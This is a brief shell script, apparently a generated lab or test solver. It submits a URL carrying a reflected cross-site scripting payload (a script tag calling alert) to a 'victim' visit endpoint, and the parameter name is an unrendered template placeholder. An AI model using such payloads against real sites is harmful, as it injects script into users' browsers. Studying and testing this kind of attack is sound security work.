#!/bin/sh
# The banner is markup from the address, and the victim opens the link.
curl -sS http://victim/visit \
  --data-urlencode "url=$TILTYARD_ENTRY/?{{ variant.notice.flawed }}=%3Cscript%3Ealert('$TILTYARD_MARKER-banner')%3C/script%3E"
